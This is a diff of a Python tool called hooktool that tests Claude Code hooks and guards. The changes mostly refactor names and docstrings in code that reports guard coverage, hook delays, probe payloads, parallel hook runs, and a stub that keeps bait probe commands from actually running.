             touched = code_of(finding.hook).touched_at if finding.hook else 0
@@ -13825,7 +15092,10 @@ class Problem:
 
 
 def cause_key(finding: Finding) -> tuple[str, ...]:
-    """Return a key for a finding's cause. Failing scripts share one only if they are copies."""
+    """Return the key that groups findings into a Problem.
+
+    Failing hooks are grouped only if their code is identical.
+    """
     key = finding.code, finding.summary or finding.cause
     if finding.code == "failing" and finding.hook:
         return (*key, code_of(finding.hook).version)
@@ -13838,7 +15108,7 @@ def group_by_cause(findings: Iterable[Finding]) -> list[Problem]:
     for finding in findings:
         by_cause[cause_key(finding)].append(finding)
     problems = list(map(Problem, by_cause.values()))
-    return sorted(problems, key=lambda each: (urgency(each.first), -len(each.findings)))
+    return sorted(problems, key=lambda problem: (urgency(problem.first), -len(problem.findings)))
 
 
 # --- Who is guarded ---
@@ -13847,19 +15117,19 @@ RISKY_TOOLS = ("Bash", "Edit", "Write", "NotebookEdit", "WebFetch")
 
 
 class Protection(NamedTuple):
-    """What stands before one agent's tools in one project."""
+    """The guards and rules that cover one agent's risky tools in one project."""
 
     agent: str
     guards: list[str]  # the names of hooks and rules
-    unproven: list[str]  # the hooks among those whose present version has refused nothing
-    open_tools: list[str]  # with neither a guard nor a rule
+    unproven: list[str]  # the hooks in `guards` whose current version has refused nothing
+    open_tools: list[str]  # the agent's risky tools that no guard or rule covers
 
 
 def tools_of(agent: Source | None) -> list[str]:
-    """List the tools that an agent has, of those that can do harm."""
-    data = agent.document.data if agent else {}
-    allowed = re.findall(r"\w+", str(data.get("tools") or "")) or RISKY_TOOLS
-    denied = re.findall(r"\w+", str(data.get("disallowedTools")))
+    """List the RISKY_TOOLS that an agent's file allows. An agent without a file has them all."""
+    frontmatter = agent.document.data if agent else {}
+    allowed = re.findall(r"\w+", str(frontmatter.get("tools") or "")) or RISKY_TOOLS
+    denied = re.findall(r"\w+", str(frontmatter.get("disallowedTools")))
     return [tool for tool in RISKY_TOOLS if tool in allowed and tool not in denied]
 
 
@@ -13870,7 +15140,7 @@ class Guards:
         self.workspace = workspace
         self.inventory = workspace.inventory
         self.project = project
-        working = {each.entry: each for each in healths if is_working_guard(each)}
+        working = {health.entry: health for health in healths if is_working_guard(health)}
         self.unproven = {entry for entry, health in working.items() if health.is_unproved_guard}
         self.hooks = [hook for hook in loaded_in(self.inventory, project) if hook in working]
         self.rules = [rule for rule in rules_for(self.inventory, project) if rule in working]
@@ -13886,6 +15156,7 @@ class Guards:
                 yield rule
 
     def protection(self, agent: str, source: Source | None) -> Protection:
+        """Summarise what covers one agent. `source` is the agent's file, if it has one."""
         by_tool = {tool: list(self.before(tool, agent)) for tool in tools_of(source)}
         guards = unique(chain.from_iterable(by_tool.values()))
         return Protection(
@@ -13896,14 +15167,14 @@ class Guards:
         )
 
     def of_each_agent(self) -> list[Protection]:
-        """Cover the main conversation, each defined agent, and each that has made calls."""
-        agents: dict[str, Source | None] = {"main": None}
+        """Return a Protection for the main conversation and for each agent defined or seen."""
+        sources_by_agent: dict[str, Source | None] = {"main": None}
         for agent, _ in self.calls:
-            if agent != "?":
-                agents[agent] = None
+            if agent != "?":  # "?" stands for an unknown agent
+                sources_by_agent[agent] = None
         for source in (*self.inventory.agents(USER_SCOPE), *self.inventory.agents(self.project)):
-            agents[source.name] = source
-        return [self.protection(agent, source) for agent, source in agents.items()]
+            sources_by_agent[source.name] = source
+        return [self.protection(agent, source) for agent, source in sources_by_agent.items()]
 
     @cached_property
     def calls(self) -> Counter[tuple[str, str]]:
@@ -13914,45 +15185,52 @@ class Guards:
         """Count the calls of each tool that no guard or rule sees."""
         unseen: Counter[str] = Counter()
         for (agent, tool), number in sorted(self.calls.items()):
-            names = [tool, "Bash"] if tool == "Monitor" else [tool]  # the client asks under both
+            # For a Monitor call, Claude Code also runs the hooks that match Bash.
+            names = [tool, "Bash"] if tool == "Monitor" else [tool]
             if not any(chain.from_iterable(self.before(name, agent) for name in names)):
                 unseen[tool] += number
         return dict(unseen.most_common())
 
 
 def is_working_guard(health: Health) -> bool:
+    """Whether an entry is a guard or a rule, and its status shows no problem."""
     if health.status.is_a_problem:
         return False
     return isinstance(health.entry, Rule) or health.is_guard
 
 
 def bypasses_of(health: Health) -> list[str]:
-    """List the ways to write a file without this guard on Edit or Write hearing of it."""
+    """List the ways to write a file that a guard on Edit or Write does not see."""
     guard = health.entry
     if not (isinstance(guard, Runnable) and is_working_guard(health)):
         return []
     if not (guard.accepts("Write") or guard.accepts("Edit")):
         return []
-    ways = []
+    bypasses = []
     if not guard.accepts("NotebookEdit"):
-        ways.append("NotebookEdit")
+        bypasses.append("NotebookEdit")
+    # A Bash call names no path, so a rule with "paths" never applies to it.
     if "paths" in guard.handler or not guard.accepts("Bash"):
-        ways.append("shell writes")
-    return ways
+        bypasses.append("shell writes")
+    return bypasses
 
 
 class Wait(NamedTuple):
-    """What hooks add to a usual call of one tool in one project."""
+    """The delay that hooks add to a typical call of one tool in one project."""
 
-    tag: str | None
+    tag: str | None  # the project's name in the log
     tool: str
     ms: float
-    hook: str  # the slowest
+    hook: str  # the name of the slowest hook
 
 
 def waits_in(healths: Iterable[Health]) -> list[Wait]:
-    """Work out each tool's wait: the slowest hook before the call, plus the slowest after it."""
-    by_occasion = defaultdict(list)
+    """Return the delay that hooks add to each tool, longest first.
+
+    The hooks of one event run in parallel, so the delay is the time of the slowest PreToolUse hook
+    plus that of the slowest PostToolUse hook.
+    """
+    by_occasion = defaultdict(list)  # (tag, tool, event) -> [(series, hook name)]
     for health in healths:
         entry = health.entry
         if entry.event not in ("PreToolUse", "PostToolUse") or entry.is_background:
@@ -13960,9 +15238,9 @@ def waits_in(healths: Iterable[Health]) -> list[Wait]:
         for series in health.activity.series:
             if series.tool and series.sorted_durations:
                 by_occasion[series.tag, series.tool, series.event].append((series, entry.name))
-    slowest_by_tool = defaultdict(list)
-    for (tag, tool, _), found in by_occasion.items():
-        slowest_by_tool[tag, tool].append(slowest_usual_hook(found))
+    slowest_by_tool = defaultdict(list)  # (tag, tool) -> [(ms, hook name)], one for each event
+    for (tag, tool, _), named_series in by_occasion.items():
+        slowest_by_tool[tag, tool].append(slowest_usual_hook(named_series))
     waits = []
     for (tag, tool), before_and_after in slowest_by_tool.items():
         total_ms = sum(ms for ms, _ in before_and_after)
@@ -13972,7 +15250,11 @@ def waits_in(healths: Iterable[Health]) -> list[Wait]:
 
 
 def slowest_usual_hook(found: list[tuple[Series, str]]) -> tuple[float, str]:
-    """Return the median time and name of the slowest hook that runs on most of these calls."""
+    """Return (median milliseconds, name) of the slowest hook that usually runs.
+
+    `found` has a (series, hook name) pair for each hook on one tool and event. A hook counts if it
+    fired at least half as often as the most frequent hook.
+    """
     calls = max(len(series.times) for series, _ in found)
     usual = [(series, name) for series, name in found if 2 * len(series.times) >= calls]
     return max((median_ms(series), name) for series, name in usual)
@@ -13983,9 +15265,9 @@ def median_ms(series: Series) -> float:
 
 
 # --- Payloads ---
-# What the client sends, for an occasion that is only made up.
+# The JSON that Claude Code would send to a hook, built for a probe or for a replayed call.
 
-INPUT_DEFAULTS: Json = {
+INPUT_DEFAULTS: Json = {  # by tool: the input fields that a probe may leave out
     "Edit": {"old_string": "a", "new_string": "b", "replace_all": False},
     "Write": {"content": ""},
     "NotebookEdit": {"new_source": ""},
@@ -14002,7 +15284,7 @@ MAIN_FIELDS = {  # the field that holds the main text of a tool's input or an ev
 }
 BAIT_WORD = "hooktool-bait"  # in every made-up call that could do harm
 
-SESSION_FIELDS: Json = {
+SESSION_FIELDS: Json = {  # in every payload that we build
     "prompt_id": PROBE_SESSION,
     "permission_mode": "default",
     "effort": {"level": "medium"},
@@ -14018,7 +15300,7 @@ STOP_FIELDS: Json = {
 }
 TASK_FIELDS = {"task_id": "1", "task_subject": "A task", "task_description": "A task"}
 MODEL_FIELDS = {"from_model": "opus", "to_model": "sonnet", "source": "command"}
-EVENT_FIELDS: dict[str, Json] = {
+EVENT_FIELDS: dict[str, Json] = {  # sample values for the fields specific to each event
     "PermissionRequest": {"permission_suggestions": []},
     "PermissionDenied": {"reason": "Denied"},
     "PostToolUse": {"tool_response": {}, "duration_ms": 1},
@@ -14054,6 +15336,7 @@ EVENT_FIELDS: dict[str, Json] = {
 
 
 def with_full_paths(fields: Json, project: Project) -> Json:
+    """Return a copy of payload fields with each path made absolute, from the project's root."""
     fields = dict(fields)
     for key in (*PATH_FIELDS, "old_cwd", "new_cwd", "worktree_path"):
         if isinstance(fields.get(key), str):
@@ -14062,7 +15345,7 @@ def with_full_paths(fields: Json, project: Project) -> Json:
 
 
 def probe_payload(probe: Probe, project: Project, cwd: str) -> Json:
-    """Make a probe's payload, with its fields in the client's order."""
+    """Build a probe's payload, with its fields in the order that Claude Code sends them."""
     payload: Json = {"session_id": PROBE_SESSION, "transcript_path": os.devnull, "cwd": cwd}
     payload.update(SESSION_FIELDS)
     agent = probe.agent
@@ -14071,47 +15354,51 @@ def probe_payload(probe: Probe, project: Project, cwd: str) -> Json:
     if agent not in (None, "main"):
         payload.update(agent_id=PROBE_SESSION, agent_type=agent)
     payload["hook_event_name"] = probe.event
-    fields = EVENT_FIELDS.get(probe.event, {})
+    event_fields = EVENT_FIELDS.get(probe.event, {})
     if not probe.tool:
-        return {**payload, **with_full_paths({**fields, **probe.input}, project)}
-    # The probe's fields stand twice: to come first in the order, and to replace the defaults.
-    given = {**probe.input, **INPUT_DEFAULTS.get(probe.tool, {}), **probe.input}
-    payload["tool_name"] = "Agent" if probe.tool == "Task" else probe.tool
-    payload.update(tool_input=with_full_paths(given, project), **fields)
+        return {**payload, **with_full_paths({**event_fields, **probe.input}, project)}
+    # `probe.input` is unpacked twice: to put its keys first, and to override the defaults.
+    tool_input = {**probe.input, **INPUT_DEFAULTS.get(probe.tool, {}), **probe.input}
+    payload["tool_name"] = "Agent" if probe.tool == "Task" else probe.tool  # Task is the old name
+    payload.update(tool_input=with_full_paths(tool_input, project), **event_fields)
     if probe.event != "PermissionRequest":
         payload["tool_use_id"] = "toolu_probe"
     return payload
 
 
 def real_payload(call: ToolCall, event: str, project: Project, agent: str | None = None) -> Json:
-    """Make a real call's payload. Its paths are moved from any other checkout to this one."""
+    """Rebuild the payload of a call from a transcript, to replay the call in `project`.
+
+    If the call was made in another checkout, its paths are rewritten to point into this one.
+    """
     root = str(project.root)
-    start = start_of(call.file.slug)
-    old_root = project_root(str(start.root)) if start else root
+    session_start = start_of(call.file.slug)
+    old_root = project_root(str(session_start.root)) if session_start else root
     tool_input, cwd = with_folder_moved([call.input, call.cwd], old_root, project_root(root))
     if not os.path.isdir(cwd):
         cwd = root
     probe = Probe(event, call.tool, {}, agent or agent_of(call.file))
     payload = probe_payload(probe, project, cwd)
-    real = {"tool_response": call.response, "error": call.error, "tool_use_id": call.id}
-    for key, value in real.items():
+    recorded_fields = {"tool_response": call.response, "error": call.error, "tool_use_id": call.id}
+    for key, value in recorded_fields.items():
         if key in payload and value:
             payload[key] = value
     return {**payload, "transcript_path": call.file.session, "tool_input": tool_input}
 
 
 def with_folder_moved(value: Any, old: str, new: str) -> Any:
-    """Put one folder's path in place of another's, throughout a JSON value."""
+    """Replace the folder path `old` with `new` in every string of a JSON value."""
     if old == new:
         return value
     old_text = json.dumps(old)[1:-1]  # escaped as in JSON, without the quotes
     new_text = json.dumps(new)[1:-1]
     pattern = re.escape(old_text) + r"(?![\w.-])"  # /src/app, but not /src/app2
-    return json.loads(re.sub(pattern, lambda found: new_text, json.dumps(value)))
+    # A function as the replacement keeps `re.sub` from interpreting backslashes in the path.
+    return json.loads(re.sub(pattern, lambda _: new_text, json.dumps(value)))
 
 
 def project_of_call(call: ToolCall, otherwise: Project) -> Project:
-    """Return the project in which a call's session started, if its folder is still there."""
+    """Return the project where a call's session started, or `otherwise` if it is gone."""
     start = start_of(call.file.slug)
     if start and start.folder.parent.is_dir():
         return start
@@ -14119,6 +15406,7 @@ def project_of_call(call: ToolCall, otherwise: Project) -> Project:
 
 
 def occasion_of(payload: Json, project: Project, skills: Sequence[str] = ()) -> Occasion:
+    """Return the occasion that a payload describes, with the subject that matchers will test."""
     event = payload["hook_event_name"]
     subject = payload.get(subject_field(event))
     if event == "FileChanged":
@@ -14133,19 +15421,25 @@ def occasion_of(payload: Json, project: Project, skills: Sequence[str] = ()) -> 
 # `try` and `probe` run real hooks on a made-up payload. A `Job` is one such run, and a `HookRun` is
 # its result.
 
+# The fault of a rules hook that refuses a probe without listing the rules that applied.
 NO_RULE_RESULTS = Fault("crash", "hooktool's copy is damaged, or too old to say; run `install`")
-MOST_AT_ONCE = 32
-USUAL_AT_ONCE = min(2 * (os.cpu_count() or 1), MOST_AT_ONCE)  # two a core, since hooks also wait
+MOST_AT_ONCE = 32  # the limit on hooks run in parallel
+USUAL_AT_ONCE = min(2 * (os.cpu_count() or 1), MOST_AT_ONCE)  # two per core, since hooks also wait
+# Prefixes of the environment variables that a hook does not inherit from this process.
 UNINHERITED = ("OTEL_", "CLAUDE_PLUGIN_", "CLAUDE_ENV_FILE")
+# Variables that Claude Code sets for every hook.
 CLIENT_VARIABLES = {
     "CLAUDECODE": "1",
     "CLAUDE_CODE_SESSION_ID": PROBE_SESSION,
     "CLAUDE_CODE_ENTRYPOINT": "cli",
 }
 
-# A stub exits 1 if its arguments come from the bait. Otherwise it runs the real program, {1}.
-# Its three tests are: an argument is BAIT_WORD, {0}; its name and arguments begin a step of the
-# bait; it has no arguments, and a step of the bait begins with its name and `--`.
+# A stub shadows a real program on PATH (see `shielded`). It exits 1 if it is started with the bait
+# command, $HOOKTOOL_BAIT, and otherwise runs the real program. {0} is BAIT_WORD and {1} is the real
+# program's path. The three tests, one per line, are:
+# 1. An argument is BAIT_WORD or --BAIT_WORD.
+# 2. The stub's name and arguments are the start of a stage of the bait's pipeline.
+# 3. There are no arguments, and a stage of the bait starts with the stub's name and `--`.
 STUB_SCRIPT = """#!/bin/sh
 for word; do case $word in {0} | --{0}) exit 1 ;; esac; done
 case "| $HOOKTOOL_BAIT" in *"| ${{0##*/}} $* "*) exit 1 ;; esac
@@ -14156,98 +15450,109 @@ exec {1} "$@"
 
 @dataclass
 class HookRun:
-    """What one hook made of one occasion."""
+    """The judged result of a Job: one hook that hooktool itself ran on one payload.
+
+    `result` is the hook's exit code and output, and `verdict` is how Claude Code would treat them.
+    """
 
     hook: Hook
     verdict: Verdict
     result: Result
-    status: int | None
+    status: int | None  # the exit code; unlike `result.status`, kept even if we killed the hook
     ms: float
-    # What each rule answered, if this is the rules hook.
+    # For the rules hook, one dict per rule, with the keys "rule", "effect", "fault" and "detail".
     rule_results: list[Json] = field(default_factory=list)
     same_bare: bool | None = None  # whether it answered the same unwrapped; None if untested
-    was_cut_short: bool = False  # our deadline ended it, so the run says nothing of the hook
+    was_cut_short: bool = False  # killed at our deadline, which is not the hook's fault
 
     @property
     def refuses_on_purpose(self) -> bool:
+        """Whether the hook blocked or asked deliberately, rather than by crashing or timing out."""
         return self.verdict.effect != "pass" and not self.verdict.fault
 
     @property
     def rules(self) -> list[str]:
         """The names of the rules that refused on purpose."""
-        sound = [result for result in self.rule_results if not result["fault"]]
-        return [result["rule"] for result in sound if result["effect"] != "pass"]
+        faultless = [result for result in self.rule_results if not result["fault"]]
+        return [result["rule"] for result in faultless if result["effect"] != "pass"]
 
 
 class ProcessExit(NamedTuple):
-    """How a started program ended, as plain values."""
+    """The raw exit code and output of a hook's process, before they are judged.
+
+    All fields are plain values, so that a worker process can marshal them to its parent.
+    """
 
     status: int | None
     ms: float = 0
     stdout: str = ""
     stderr: str = ""
-    killed: bool = False
-    went_quiet: bool = False
+    killed: bool = False  # it ran out of time
+    went_quiet: bool = False  # we stopped waiting for a child process that held its output open
 
 
 def start_worker(
     jobs: Sequence[Callable[[], ProcessExit]], report: Callable[[int], None]
 ) -> tuple[int, IO[bytes]]:
-    """Fork a child to do the jobs in turn. Return its pid, and the file for its results.
+    """Fork a worker to run the jobs in order. Return its pid and the file for its results.
 
-    The child writes there a list of how each job ended, or else the text of an error. Before each
-    job, it calls `report` with the number done.
+    The worker marshals into that file either a list with one ProcessExit tuple per job, or an
+    error message. Before each job, the worker calls `report` with the number of finished jobs.
     """
     import tempfile
 
     results_file = tempfile.TemporaryFile()  # noqa: SIM115
-    starter = os.getpid()
+    parent_pid = os.getpid()
     if pid := os.fork():
         return pid, results_file
     try:
-        endings = []
+        exits = []
         for done, job in enumerate(jobs):
-            if os.getppid() != starter:
+            if os.getppid() != parent_pid:
                 raise ExpectedError("nobody is waiting any more")
             report(done)
-            endings.append(tuple(job()))
-        results_file.write(marshal.dumps(endings))
+            exits.append(tuple(job()))
+        results_file.write(marshal.dumps(exits))
     except (ExpectedError, OSError) as failure:
         results_file.write(marshal.dumps(error_text(failure)))
     finally:
-        if sys.exc_info()[0] not in (None, KeyboardInterrupt):  # a bug, which must show
+        if sys.exc_info()[0] not in (None, KeyboardInterrupt):  # a bug: print its traceback
             sys.excepthook(*sys.exc_info())
         results_file.flush()
         os._exit(0)
 
 
 def finish_worker(pid: int, results_file: IO[bytes]) -> list[ProcessExit]:
+    """Wait for a worker from `start_worker`. Return its results, or raise its error."""
     os.waitpid(pid, 0)
     with results_file:
         results_file.seek(0)
         data = results_file.read()
-    endings = marshal.loads(data) if data else "a hook's run was interrupted"
-    if isinstance(endings, str):
-        raise ExpectedError(endings)
-    return list(map(ProcessExit._make, endings))
+    exits = marshal.loads(data) if data else "a hook's run was interrupted"
+    if isinstance(exits, str):
+        raise ExpectedError(exits)
+    return list(map(ProcessExit._make, exits))
 
 
 def side_by_side(jobs: Sequence[Callable[[], ProcessExit]], at_once: int) -> list[ProcessExit]:
-    """Do jobs in several processes. Threads would not do: a run takes over signal handlers."""
+    """Run the jobs in up to `at_once` worker processes. Return their results in job order.
+
+    Threads would not work, because running a hook installs signal handlers.
+    """
 
     def report(lane: int, done: int) -> None:
-        if lane == 0 and done:
+        if lane == 0 and done:  # only the first worker reports, estimating for all
             progress(f"about {done * at_once:,} of {len(jobs):,} runs done")
 
     sys.stdout.flush()
     lanes = range(min(at_once, len(jobs)))
-    # The jobs are dealt out to the lanes like cards, and their endings put back in the same places.
+    # Worker number `lane` gets every `at_once`-th job. The same slice puts its results in order.
     workers = [start_worker(jobs[lane::at_once], partial(report, lane)) for lane in lanes]
-    endings = [ProcessExit(None)] * len(jobs)
+    exits = [ProcessExit(None)] * len(jobs)
     for lane, (pid, results_file) in enumerate(workers):
-        endings[lane::at_once] = finish_worker(pid, results_file)
+        exits[lane::at_once] = finish_worker(pid, results_file)
     progress()
-    return endings
+    return exits
 
 
 def encode_loosely(text: str) -> bytes:
@@ -14259,6 +15564,7 @@ def encode_loosely(text: str) -> bytes:
 
 
 def find_program(name: str, env: dict[bytes, bytes]) -> str | None:
+    """Look up a program on the PATH in `env`. A name with a slash is returned unchanged."""
     from shutil import which
 
     if "/" in name:
@@ -14275,7 +15581,10 @@ def why_not_runnable(hook: Hook) -> str | None:
 
 
 def read_rule_results(hook_run: HookRun) -> None:
-    """Read each rule's outcome from the rules hook's answer. Its status is always 0."""
+    """Fill in `rule_results`, and any rule's fault, from the JSON answer of the rules hook.
+
+    The rules hook always exits 0, so a failing rule shows only in that answer.
+    """
     verdict = hook_run.verdict
     rule_results = verdict.answer.fields.get(RULE_RESULTS)
     if rule_results is None and verdict.effect != "pass":
@@ -14287,7 +15596,7 @@ def read_rule_results(hook_run: HookRun) -> None:
 
 
 class HookRunner:
-    """Runs hooks on one made-up occasion, as the client would. No tool is called."""
+    """Runs hooks on one payload as Claude Code would, but never makes the tool call itself."""
 
     def __init__(
         self,
@@ -14302,14 +15611,15 @@ class HookRunner:
         self.payload = payload
         self.cwd = payload["cwd"]
         self.deadline = deadline
-        self.max_seconds = max_seconds  # the most seconds that a hook gets, whatever its timeout
-        self.stub_folder = ""  # a folder to put first on the PATH
+        self.max_seconds = max_seconds  # caps each hook's own timeout
+        self.stub_folder = ""  # set by `shielded`; goes first on the PATH
 
     @property
     def input_text(self) -> str:
         return str(self.payload.get("tool_input"))
 
     def environment(self, hook: Hook) -> dict[bytes, bytes]:
+        """Return `variables` encoded for exec, omitting any with a NUL, which exec cannot pass."""
         env = {}
         for name, value in self.variables(hook).items():
             if "\0" not in name + value:
@@ -14325,6 +15635,7 @@ class HookRunner:
         env.update(self.placeholders(hook))
         for key, value in self.options(hook).items():
             env["CLAUDE_PLUGIN_OPTION_" + re.sub(r"\W", "_", key).upper()] = value
+        # On these events a hook may write exports to CLAUDE_ENV_FILE. A probe discards them.
         if hook.event in ("SessionStart", "CwdChanged", "Setup", "FileChanged"):
             env["CLAUDE_ENV_FILE"] = os.devnull
         if self.stub_folder:
@@ -14352,24 +15663,31 @@ class HookRunner:
         return form.argv(values)
 
     def seconds_for(self, hook: Hook) -> float:
+        """Return the hook's time limit. It is zero or negative once the deadline has passed."""
         timeout: float = hook.handler.get("timeout", default_timeout(hook.event))
         return min(timeout, self.max_seconds, self.deadline - time.monotonic())
 
     def run(self, hook: Hook, form: Form) -> ProcessExit:
+        """Run the hook's command in the given form (wrapped or bare), and wait for it to exit."""
         if not hook.plugin_root and PLUGIN_VARIABLE.search(form.shell_text):
             cause = "the client does not start a hook with a plugin's placeholder"
             return ProcessExit(1, stderr=cause)
         if (seconds := self.seconds_for(hook)) <= 0:
             return ProcessExit(None, killed=True)
-        if data := placeholders(hook).get("CLAUDE_PLUGIN_DATA"):
-            os.makedirs(data, exist_ok=True)  # as the client does
+        if data_folder := placeholders(hook).get("CLAUDE_PLUGIN_DATA"):
+            os.makedirs(data_folder, exist_ok=True)  # as the client does
         return self.start(self.argv(hook, form), self.environment(hook), seconds)
 
     def start(self, argv: list[str], env: dict[bytes, bytes], seconds: float) -> ProcessExit:
+        """Run a program with the payload on stdin, and wait for it for at most `seconds`.
+
+        A program that cannot start is reported as exit code 1, with Claude Code's error prefix.
+        """
         program = find_program(argv[0], env)
         line = json.dumps(self.payload, ensure_ascii=False, separators=(",", ":")) + "\n"
         payload = line.encode(errors="replace")
         try:
+            # If the program was not found, executing "/" fails and raises CannotStart.
             process = run_as_client(argv, payload, self.cwd, env, seconds, program or "/")
         except (CannotStart, ValueError):  # a ValueError is a NUL in the command
             cause = "EACCES" if program and exists(join_path(self.cwd, program)) else "ENOENT"
@@ -14384,7 +15702,7 @@ class HookRunner:
         )
 
     def hook_run(self, hook: Hook, ending: ProcessExit) -> HookRun:
-        """Judge how a hook ended."""
+        """Judge a hook's exit code and output as Claude Code would, and return the HookRun."""
         status = None if ending.killed else ending.status
         result = Result(status, ending.stdout, ending.stderr, went_quiet=ending.went_quiet)
         result.tool = self.payload.get("tool_name", "")
@@ -14399,13 +15717,13 @@ class HookRunner:
 
     @cached_property
     def running(self) -> Dispatch:
-        """What the client would run on this occasion, with every loaded skill taken as active."""
+        """The hooks and rules that this payload triggers, assuming every loaded skill is active."""
         skills = [hook.source.name for hook in loaded_in(self.inventory, self.project)]
         return dispatch(self.inventory, occasion_of(self.payload, self.project, skills))
 
 
 class Job(NamedTuple):
-    """One hook, in one form, on one occasion."""
+    """A hook run that has yet to happen. The runner has the payload; `form` is wrapped or bare."""
 
     runner: HookRunner
     hook: Hook
@@ -14413,39 +15731,46 @@ class Job(NamedTuple):
 
 
 def bare_job(runner: HookRunner, hook: Hook) -> Job:
-    """Make a job that leaves no record. Only the rules hook stays wrapped, as that is quicker."""
+    """Make a job that runs the hook without the wrapper, so that the run is not logged.
+
+    hooktool's own rules hook keeps its wrapper, because it runs faster that way.
+    """
     return Job(runner, hook, hook.form if hook.is_ours else hook.form.with_prefix_of(BARE))
 
 
 def fire_all(jobs: Sequence[Job], at_once: int = USUAL_AT_ONCE) -> list[HookRun]:
-    """Run the jobs side by side, and judge each."""
+    """Run the jobs in parallel, and return a judged HookRun for each, in job order."""
     runs = [partial(job.runner.run, job.hook, job.form) for job in jobs]
     with shielded([job.runner for job in jobs]):
-        endings = side_by_side(runs, at_once)
-    return [job.runner.hook_run(job.hook, ending) for job, ending in zip(jobs, endings)]
+        exits = side_by_side(runs, at_once)
+    return [job.runner.hook_run(job.hook, process_exit) for job, process_exit in zip(jobs, exits)]
 
 
 def fire_some(jobs: Sequence[Job | None], at_once: int = USUAL_AT_ONCE) -> list[HookRun | None]:
-    """Like `fire_all`, with None where there is nothing to run."""
+    """Like `fire_all`, but a job may be None, which gives None at that position in the result."""
     hook_runs = iter(fire_all(list(filter(None, jobs)), at_once))
     return [next(hook_runs) if job else None for job in jobs]
 
 
 @contextlib.contextmanager
 def shielded(runners: list[HookRunner]) -> Iterator[None]:
-    """Put a stub in front of each program that bait names, in case a hook runs it with no shell."""
+    """Within this context, the programs named in bait are shadowed by stubs on the hooks' PATH.
+
+    Bait ends in a syntax error, which stops a shell. The stubs cover a hook that splits the bait
+    into words and starts the program directly. Runners whose input is not bait are unaffected.
+    """
     import tempfile
 
-    by_path = defaultdict(list)  # the PATH that the hooks get
+    runners_by_path = defaultdict(list)  # the PATH that the hooks get
     for runner in runners:
         if BAIT_WORD in runner.input_text:
             path = runner.inventory.merged(runner.project, "env").get("PATH", getenv("PATH"))
-            by_path[str(path)].append(runner)
+            runners_by_path[str(path)].append(runner)
     with contextlib.ExitStack() as stack:
-        for path, baited in by_path.items():
+        for path, bait_runners in runners_by_path.items():
             folder = stack.enter_context(tempfile.TemporaryDirectory())
             words = set()
-            for runner in baited:
+            for runner in bait_runners:
                 runner.stub_folder = folder
                 words.update(re.findall(r"\w[\w.+-]*", runner.input_text))
             write_stubs(Path(folder), words, path)
@@ -14472,37 +15797,37 @@ def save_proofs_or_warn(proofs: Proofs) -> None:
 
 
 def decision_on(hook_runs: list[HookRun]) -> str:
-    """Return the client's decision, from all its hooks' answers."""
-    return max((each.verdict.effect for each in hook_runs), key=EFFECTS.index, default="pass")
+    """Return Claude Code's decision: the strongest effect (pass < ask < block) of any hook."""
+    return max((run.verdict.effect for run in hook_runs), key=EFFECTS.index, default="pass")
 
 
 # --- Trials ---
 # The probes that hooktool.json declares go to every hook that matches them.
 
 
-WATCH_SECONDS = 10
+WATCH_SECONDS = 10  # the time that `watch` allows for all its probes together
 
 UNFINISHED = f"not finished within {WATCH_SECONDS} seconds"
 
 
 class Trial(NamedTuple):
-    """One probe, from one folder."""
+    """One probe run from one working directory, with the runs of all the hooks that it reached."""
 
-    place: str
-    failure: str | None
+    place: str  # a label for the directory, such as "root" or "outside"
+    failure: str | None  # why the answer was not the expected one
     hook_runs: list[HookRun]
 
 
 class ProbeResult(NamedTuple):
-    """What came of one probe, from each folder that it was tried in."""
+    """The overall result of one probe: a Trial for each working directory that it was run from."""
 
     project: Project
     probe: Probe
     trials: list[Trial]
     kind: str = "declared"  # "declared", "learned" from a real refusal, or "bait"
-    guard: Hook | None = None  # the only one that it went to
-    call: ToolCall | None = None
-    remark: str | None = None  # why another answer than the expected one is no failure
+    guard: Hook | None = None  # for "learned" and "bait", the only hook that was run
+    call: ToolCall | None = None  # for "learned", the real call
+    remark: str | None = None  # why an unexpected answer does not count as a failure
 
     @property
     def ok(self) -> bool:
@@ -14514,6 +15839,7 @@ class ProbeResult(NamedTuple):
 
 
 def faults_in(hook_runs: list[HookRun]) -> str:
+    """Return the faults as "hook: fault; hook: fault", or "" if no hook had a fault."""
     faults = []
     for hook_run in hook_runs:
         if fault := hook_run.verdict.fault:
@@ -14531,7 +15857,7 @@ def refusers(hook_runs: list[HookRun], effect: str) -> list[str]:
 
 
 def why_unexpected(expected: str, hook_runs: list[HookRun]) -> str | None:
-    """Say why these answers, taken together, are not the one expected."""
+    """Return why these runs fail a probe that expects the effect `expected`, or None."""
     effect = decision_on(hook_runs)
     if effect != expected:
         return f"expected {expected}, got {effect}: {cause_of(effect, hook_runs)}"
@@ -14539,13 +15865,13 @@ def why_unexpected(expected: str, hook_runs: list[HookRun]) -> str | None:
         return f"the {effect} came from a fault: {faults_in(hook_runs)}"
     if faults := faults_in(hook_runs):
         return f"a hook failed: {faults}"
-    if changed := [each.hook.name for each in hook_runs if each.same_bare is False]:
+    if changed := [run.hook.name for run in hook_runs if run.same_bare is False]:
         return f"{', '.join(changed)} answered differently wrapped and bare"
     return None
 
 
 def cause_of(effect: str, hook_runs: list[HookRun]) -> str:
-    """Say where an effect came from: a fault, the hooks that refused, or the lack of any."""
+    """Explain an effect, for a failure message: by a fault, by who refused, or by no refusal."""
     if faults := faults_in(hook_runs):
         return faults
     if names := refusers(hook_runs, effect):
@@ -14561,7 +15887,10 @@ def subfolder_of(root: str) -> str | None:
 
 
 class Prober:
-    """Puts a project's declared probes through its hooks. The tool call itself is never made."""
+    """Runs the probes declared in the user's and a project's hooktool.json through the hooks.
+
+    The tool call itself is never made.
+    """
 
     def __init__(self, workspace: Workspace, project: Project, deadline: float = FOREVER) -> None:
         self.workspace = workspace
@@ -14577,6 +15906,7 @@ class Prober:
                 self.probes += probes_in(file.config)
 
     def jobs(self, probe: Probe, cwd: str) -> list[Job]:
+        """Return a job for each foreground command hook that the probe triggers in `cwd`."""
         payload = probe_payload(probe, self.project, cwd)
         runner = HookRunner(self.inventory, self.project, payload, self.deadline)
         running = dispatch(self.inventory, occasion_of(payload, self.project))
@@ -14584,7 +15914,7 @@ class Prober:
         return [Job(runner, hook, hook.form) for hook in foreground if not why_not_runnable(hook)]
 
     def trial(self, probe: Probe, place: str, hook_runs: list[HookRun]) -> Trial:
-        """Compare the hooks' answers to a probe with the one that it expects."""
+        """Return a Trial, which has a failure unless the hooks answered as the probe expects."""
         failure = why_unexpected(probe.expect, hook_runs)
         occasion = Occasion(self.project, probe.event, probe.tool, probe.agent or "main")
         if failure:
@@ -14594,23 +15924,30 @@ class Prober:
         return Trial(place, failure, hook_runs)
 
